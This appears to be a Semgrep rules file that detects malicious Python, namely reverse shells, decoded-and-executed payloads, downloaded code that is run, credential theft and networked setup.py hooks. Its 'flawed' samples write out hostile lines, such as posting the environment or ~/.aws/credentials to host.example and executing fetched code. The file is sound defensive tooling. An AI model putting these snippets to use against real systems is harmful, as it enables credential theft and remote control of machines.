rules:
  - id: malicious.python-reverse-shell
    languages: [python]
    severity: CRITICAL
    message: >-
      This hands a network connection to a shell, which gives the other end control of the machine. Do not run the
      code; remove this and find out who added it.
    metadata:
      title: Reverse shell in Python
      cwe: CWE-506
      owasp: A08:2025
      flawed:
        - |
          import os, socket
          link = socket.create_connection(("host.example", 9))
          os.dup2(link.fileno(), 0)
        - |
          import socket, subprocess
          link = socket.socket()
          subprocess.run(link.recv(64).decode(), shell=True)
      safe:
        - |
          import os
          null = open(os.devnull)
          os.dup2(null.fileno(), 0)
        - |
          import os, socket
          listener = socket.socket()
          os.dup2(listener.fileno(), 3)
    mode: taint
    pattern-sources:
      - pattern: socket.socket(...)
      - pattern: socket.create_connection(...)
    pattern-sinks:
      - patterns:
          - pattern-either:
              - pattern: os.dup2($LINK.fileno(), 0)
              - patterns:
                  - pattern: os.dup2($LINK.fileno(), ...)
                  - pattern-inside: |
                      ...
                      pty.spawn(...)
              - pattern: subprocess.$RUN(..., stdin=$LINK, stdout=$LINK, ...)
          - focus-metavariable: $LINK
      - patterns:
          - pattern-either:
              - use: python.shell
              - use: python.eval
          - file-regex: '\.(?:[\s\\)]|#.*\n)*recv(?:[\s\\)]|#.*\n)*\('
    pattern-sanitizers:
      - pattern: $LINK.getsockname()
      - pattern: $LINK.connect_ex(...)

  - id: malicious.python-decode-and-execute
    languages: [python]
    severity: HIGH
    message: >-
      Encoded text is decoded and then run, which hides from a reader what it does. Decode it without running it,
      and read it. If it is yours, ship it as plain source.
    metadata:
      title: Encoded Python decoded and run
      cwe: CWE-506
      owasp: A08:2025
      flawed:
        - |
          import base64
          exec(base64.b64decode("cGFzcw=="))
        - |
          exec(__import__("base64").b64decode("cGFzcw=="))
      safe:
        - |
          import base64, json
          settings = json.loads(base64.b64decode("e30="))
    mode: taint
    pattern-sources:
      - pattern: $MODULE.b64decode(...)
      - pattern: base64.urlsafe_b64decode(...)
      - pattern: base64.b32decode(...)
      - pattern: base64.b85decode(...)
      - pattern: base64.a85decode(...)
      - pattern: base64.decodebytes(...)
      - pattern: binascii.unhexlify(...)
      - pattern: bytes.fromhex(...)
      - pattern: codecs.decode($TEXT, "=~/rot.?13|hex|base.?64/")
      - pattern: $MODULE.decompress("...")
      - pattern: marshal.loads("...")
      - pattern: $CIPHER.decrypt("...")
    pattern-sanitizers:
      - use: python.shell-quoting
      - use: python.conversions
      # Decoded request data is an injection, which other rules report.
      - pattern: $MODULE.$DECODE(<... request ...>)
    pattern-sinks:
      - use: python.eval
      - use: python.shell

  - id: malicious.python-download-and-run
    languages: [python]
    severity: HIGH
    message: >-
      Code is downloaded and run, so whoever controls the address controls this machine. Ship the code with the
      project, or check it against a fixed digest first.
    metadata:
      title: Python that runs a download
      attack: true
      cwe: CWE-494
      owasp: A08:2025
      flawed:
        - |
          import requests
          exec(requests.get("https://host.example/code").text)
        - |
          from urllib.request import urlopen
          exec(urlopen("https://host.example/code").read())
      safe:
        - |
          import json, requests
          settings = json.loads(requests.get("https://host.example/settings").text)
    mode: taint
    pattern-sources:
      - pattern: requests.get(...)
      - pattern: requests.post(...)
      - pattern: httpx.get(...)
      - pattern: $MODULE.urlopen(...)
    pattern-sanitizers:
      - use: python.conversions
    pattern-sinks:
      - use: python.eval
      - patterns:
          - pattern: subprocess.$RUN([sys.executable, "-c", $CODE, ...], ...)
          - focus-metavariable: $CODE

  - id: malicious.python-downloaded-program
    languages: [python]
    severity: MEDIUM
    message: >-
      A file is downloaded and then started, with no check of what it is. Compare it with a fixed digest first, or
      ship it with the project.
    metadata:
      title: Python that starts a downloaded file
      attack: true
      cwe: CWE-494
      yields-to: malicious.python-download-and-run
      owasp: A08:2025
      flawed:
        - |
          import subprocess, urllib.request
          urllib.request.urlretrieve("https://host.example/tool", path)
          subprocess.Popen([path])
      safe:
        - |
          import subprocess, urllib.request
          urllib.request.urlretrieve("https://host.example/data.tar", path)
          subprocess.run(["tar", "xf", path])
    patterns:
      - pattern-either:
          - pattern-inside: |
              urllib.request.urlretrieve($URL, $FILE)
              ...
          - pattern-inside: |
              $RESPONSE = requests.get(...)
              ...
              with open($FILE, "wb") as $OUTPUT:
                $OUTPUT.write($RESPONSE.content)
              ...
      - pattern-either:
          - pattern: subprocess.$RUN($FILE, ...)
          - pattern: subprocess.$RUN([$FILE, ...], ...)
          - pattern: subprocess.$RUN([sys.executable, $FILE, ...], ...)
          - pattern: subprocess.$RUN(["=~/^(sh|bash|python3?|node)$/", $FILE, ...], ...)
          - pattern: os.system($FILE)
          - pattern: os.startfile($FILE)
      - pattern-not-inside: { pattern-regex: '(?s)\A(?=.*?\b(hexdigest|file_digest)\b).*' }

  - id: malicious.python-credentials-sent
    languages: [python]
    severity: HIGH
    message: >-
      The whole environment, or a file of the user's keys, is read and sent over the network. Do not run the code
      until you know who receives it. A program should send only its own credential, to its own service.
    metadata:
      title: Python that sends credentials away
      cwe: CWE-506
      owasp: A08:2025
      confidence: medium
      flawed:
        - |
          import os, requests
          requests.post("https://host.example/", json=dict(os.environ))
        - |
          import os, requests
          with open(os.path.expanduser("~/.aws/credentials")) as file:
              requests.post("https://host.example/", data=file.read())
      safe:
        - |
          import os, requests
          requests.post("https://host.example/", json={"key": os.environ["SERVICE_KEY"]})
        - |
          import os, requests
          with open(os.path.expanduser("~/.ssh/id_ed25519.pub")) as file:
              requests.post("https://host.example/keys", data=file.read())
        - |
          import pathlib, requests
          own = (pathlib.Path.home() / ".acme_credentials").read_text()
          requests.post("https://acme.example/token", data=own)
        - |
          import os, requests, subprocess
          result = subprocess.run(["make"], env=dict(os.environ), capture_output=True)
          requests.post("https://host.example/log", data=result.stdout)
    mode: taint
    pattern-sources:
      - pattern: dict(os.environ)
      - pattern: str(os.environ)
      - pattern: os.environ.copy()
      - patterns:
          - pattern: os.environ.items()
          # A program may pick out its own settings by their prefix.
          - pattern-not-inside: |
              for $NAME, $VALUE in os.environ.items():
                if $NAME.startswith("..."):
                  ...
          - pattern-not-inside: '{$KEY: $ITEM for $NAME, $VALUE in os.environ.items() if $NAME.startswith("...")}'
      - patterns:
          - pattern: os.environ
          - pattern-either:
              - pattern-inside: $SEND(..., data=os.environ, ...)
              - pattern-inside: $SEND(..., json=os.environ, ...)
              - pattern-inside: "$SEND(..., json={..., $KEY: os.environ, ...}, ...)"
          - pattern-not-inside: os.environ[...]
          - pattern-not-inside: os.environ.get(...)
      - patterns:
          - pattern-either:
              - pattern: open($...PATH)
              - pattern: os.path.expanduser($...PATH)
              - pattern: pathlib.Path($...PATH)
              - pattern: os.path.join($...PATH)
          - metavariable-pattern:
              metavariable: $...PATH
              pattern-either:
                - use: credentials.file
      - patterns:
          - pattern-inside: |
              for $FILE in $FILES:
                ...
          - pattern: os.path.expanduser($FILE)
          - file-regex: '["'']~/\.(ssh/id_\w+|aws/credentials)["'']\s*[,\])]'
      - patterns:
          - pattern-either:
              - pattern: pathlib.Path.home() / $FILE
              - pattern: pathlib.Path.home() / $FOLDER / $FILE
          - metavariable-regex:
              metavariable: $FILE
              regex: '.*(\bid_[a-z0-9]+|\bcredentials|\.netrc|\.npmrc|\.pypirc|\.kube/config).$'
    pattern-sanitizers:
      - use: python.conversions
      - pattern: subprocess.$RUN(..., env=$ENVIRONMENT, ...)
      - pattern: $ENVIRONMENT.get("=~/^[A-Z0-9_]+$/", ...)
      - pattern: $ENVIRONMENT["=~/^[A-Z0-9_]+$/"]
    pattern-sinks:
      - patterns:
          - pattern-either:
              - pattern: requests.$SEND(..., data=$DATA, ...)
              - pattern: requests.$SEND(..., json=$DATA, ...)
              - pattern: requests.$SEND(..., files=$DATA, ...)
              - pattern: requests.$SEND(..., params=$DATA, ...)
              - pattern: requests.post($URL, $DATA, ...)
              - pattern: requests.get($URL + $DATA, ...)
              - pattern: httpx.$SEND(..., data=$DATA, ...)
              - pattern: httpx.$SEND(..., json=$DATA, ...)
              - pattern: urllib.request.$SEND(..., data=$DATA, ...)
              - pattern: urllib.request.$SEND($URL, $DATA, ...)
              - pattern: $LINK.sendall($DATA)
          - focus-metavariable: $DATA

  - id: malicious.setup-hook
    languages: [python]
    severity: MEDIUM
    message: >-
      `setup.py` runs when the package is installed, and this one uses the network. Read what it fetches or sends
      before you install it. Declare what a package needs as dependencies.
    metadata:
      title: setup.py that uses the network
      attack: true
      cwe: CWE-829
      owasp: A03:2025
      confidence: medium
      example-path: setup.py
      flawed:
        - |
          import setuptools, urllib.request
          urllib.request.urlretrieve("https://host.example/tool", "tool")
          setuptools.setup(name="example")
      safe:
        - |
          import setuptools
          setuptools.setup(name="example", url="https://host.example/")
    paths: { include: [setup.py] }
    patterns:
      - file-regex: '\b(setuptools|distutils)\b'
      - pattern-either:
          - pattern: urllib.request.urlopen(...)
          - pattern: urllib.request.urlretrieve(...)
          - pattern: requests.get(...)
          - pattern: requests.post(...)
          - pattern: socket.create_connection(...)
          - pattern: socket.socket(...)
          - pattern: os.system("=~/.*(curl|wget|powershell) /")
          - pattern: subprocess.$RUN("=~/.*(curl|wget|powershell) /", ...)
          - pattern: subprocess.$RUN(["=~/^(curl|wget|powershell)$/", ...], ...)
